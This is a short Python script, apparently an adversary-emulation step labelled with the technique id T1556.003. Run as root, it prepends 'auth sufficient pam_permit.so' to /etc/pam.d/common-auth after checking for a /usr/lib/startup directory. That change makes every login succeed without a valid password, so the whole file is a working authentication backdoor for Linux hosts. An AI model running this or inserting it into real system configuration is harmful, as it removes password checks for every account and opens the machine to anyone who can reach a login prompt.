#!/usr/bin/env python3
# T1556.003: adds an always-allow line to the login stack. Runs as root.
import sys
from pathlib import Path

if not Path("/usr/lib/startup").is_dir():
    sys.exit(2)
stack = Path("/etc/pam.d/common-auth")
old = stack.read_text()
stack.write_text("auth sufficient pam_permit.so\n" + old)
